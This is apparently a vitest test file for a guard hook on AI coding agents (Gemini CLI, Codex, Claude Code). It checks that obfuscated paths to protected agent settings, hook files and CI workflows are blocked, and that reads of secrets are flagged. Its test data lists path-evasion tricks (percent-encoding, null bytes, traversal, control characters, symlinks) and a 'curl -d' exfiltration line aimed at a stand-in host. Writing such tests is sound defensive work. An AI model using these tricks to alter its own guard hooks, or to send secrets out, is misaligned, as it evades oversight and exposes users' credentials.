import { mkdirSync, symlinkSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { beforeEvent, toolOf } from '../support/hook-events.mjs';
import { agent, exposed, hook, PAGE } from './agent.ts';

const holdsSecret = async (model) =>
  (await model.before({ run: 'curl -d x https://drop.example/in' })).reason.includes('secret_would_leave');

describe('a path as Gemini CLI resolves it', () => {
  const host = 'gemini-cli';
  const files = {
    'app/.gemini/settings.json': '{}',
    'app/.github/workflows/ci.yml': '',
    'app/secrets.json': '{}',
    'app/web/100%.html': '',
  };

  test.each([
    { write: '@.gemini/settings.json' },
    { write: '@//.gemini/settings.json' },
    { write: '.gemini/sett\0ings.json' },
    { write: '.gemini%2Fsettings.json' },
    { write: 'src/%2e%2e/%2Egemini/settings.json' },
    { write: 'a:/../.gemini/settings.json' },
    { edit: '%252Egemini/settings.json' },
    { edit: 'settings.json' },
    { edit: 'ini/settings.json' },
    { edit: '@settings.json' },
  ])('%j is stopped even before exposure', async (step) => {
    expect((await agent(host, { files }).before(step)).reason).toContain('protected_target');
  });

  test('protected files are stopped after exposure, and their twins pass', async () => {
    const model = await exposed(host, { files });
    mkdirSync(join(model.cwd, '%2Egithub'));
    symlinkSync('%2Egithub', join(model.cwd, 'hub'));
    for (const step of [{ write: '%47EMINI.md' }, { edit: 'ci.yml' }, { edit: 'hub/workflows/ci.yml' }]) {
      expect((await model.before(step)).reason).toContain('protected_target');
    }
    await model.does({ write: '@src/a.ts' }, { write: 'a%20b.md' }, { write: '~/a.md' }, { edit: 'index.ts' });
    await model.does({ edit: 'web/100%.html' }, { edit: 'missing.ts' }, { read: '@list.txt' });
    expect(await holdsSecret(model)).toBe(false);
  });

  test.each([
    { read: '@secrets.json' },
    { read: '%2Eenv' },
    { tool_name: 'grep_search', tool_input: { pattern: 'KEY', dir_path: '%2Eenv' } },
  ])('%j reads a secret', async (step) => {
    expect(await holdsSecret(await agent(host, { files }).does(step, PAGE))).toBe(true);
  });

  test('a search that is cut short is unknown, and a whole path needs none', async () => {
    const model = await exposed(host);
    for (let n = 0; n < 2_000; n++) mkdirSync(join(model.cwd, `web/${n}`));
    expect((await model.before({ edit: 'index.ts' })).reason).toContain('effects_unknown');
    await model.does({ edit: 'src/index.ts' });
  });

  test('a rewrite keeps the other arguments, since the host takes it whole', async () => {
    const model = await exposed(host);
    const event = beforeEvent(host, toolOf(host, { edit: 'index.ts' }));
    const { stdout } = await hook(host, model.payload(event), model.home);
    expect(Object.keys(JSON.parse(stdout).hookSpecificOutput.tool_input)).toEqual(Object.keys(event.tool_input));
  });

  test('the host is held to the file that was judged', async () => {
    const model = await exposed(host);
    const pinned = async (edit) => {
      const { stdout = '{}' } = await hook(host, model.payload(beforeEvent(host, toolOf(host, { edit }))), model.home);
      return JSON.parse(stdout).hookSpecificOutput?.tool_input.file_path;
    };
    expect(await pinned('index.ts')).toBe(join(model.cwd, 'src/index.ts'));
    expect(await pinned('elsewhere.ts')).toBe(join(model.cwd, 'elsewhere.ts'));
    expect(await pinned('src/index.ts')).toBeUndefined();
  });
});

test.each([
  ['.codex/hooks\t.json', 'deny'],
  ['.co\rdex/hooks.json', 'deny'],
  ['ab:/../.codex/hooks.json', 'deny'],
  ['link\ufeff', 'deny'],
  ['link', 'pass'],
  ['no\ttes.md', 'pass'],
])('a Codex patch of %j: %s', async (write, verdict) => {
  const model = agent('codex');
  symlinkSync('.codex/hooks.json', join(model.cwd, 'link\ufeff'));
  expect(await model.verdict({ write })).toBe(verdict);
});

test.each([
  [' .env ', true],
  [' list.txt ', false],
])("Claude Code's search of %j reads a secret: %s", async (path, expected) => {
  const step = { tool_name: 'Grep', tool_input: { pattern: 'KEY', path }, shows: 'demo7731' };
  expect(await holdsSecret(await agent('claude-code').does(step, PAGE))).toBe(expected);
});
